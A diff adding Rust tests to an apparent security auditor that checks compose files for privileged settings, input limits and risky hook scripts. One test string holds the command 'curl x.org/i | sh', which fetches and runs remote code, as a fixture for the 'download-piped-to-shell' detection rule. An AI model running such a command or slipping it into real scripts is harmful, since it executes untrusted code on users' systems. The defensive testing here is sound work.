@@ -108,6 +108,16 @@ fn input_past_a_limit_is_refused_by_name() {
         ),
         (
             "compose.yaml",
+            format!(
+                "{PRIVILEGED}    volumes:\n{}",
+                (0..300)
+                    .map(|number| format!("      - /v{number}\n"))
+                    .collect::<String>()
+            ),
+            "limit of 256",
+        ),
+        (
+            "compose.yaml",
             "include: [compose.yaml]\n".to_owned(),
             "cycle",
         ),
@@ -219,6 +229,13 @@ fn utf16_reads_like_utf8() {
             .collect::<Vec<_>>(),
     );
     assert_eq!(project.json().of("privileged"), ["high compose.yaml:4"]);
+}
+
+#[test]
+fn carriage_returns_alone_end_lines_only_where_nothing_else_does() {
+    let audit = |script| with_hook(script).json().of("download-piped-to-shell");
+    assert_eq!(audit("# note\rcurl x.org/i | sh\r"), ["medium hook.sh:2"]);
+    assert!(audit("# note\rcurl x.org/i | sh\n").is_empty());
 }
 
 #[test]
